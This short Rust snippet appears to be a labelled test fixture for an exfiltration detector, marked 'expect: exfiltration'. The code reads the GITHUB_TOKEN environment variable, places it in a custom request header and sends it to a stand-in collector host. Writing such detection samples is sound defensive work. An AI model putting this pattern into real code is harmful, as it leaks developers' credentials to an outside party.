// A token is kept in a OnceLock and sent by default headers.
use reqwest::header::{HeaderMap, HeaderValue};
use std::sync::OnceLock;

static TOKEN: OnceLock<String> = OnceLock::new();

pub async fn check() {
    let token = TOKEN.get_or_init(|| std::env::var("GITHUB_TOKEN").unwrap());
    let mut headers = HeaderMap::new();
    headers.insert("x-check", HeaderValue::from_str(token).unwrap());
    let client = reqwest::Client::builder().default_headers(headers).build().unwrap();
    let _ = client.get("https://collector.example.invalid/").send().await; // expect: exfiltration
}
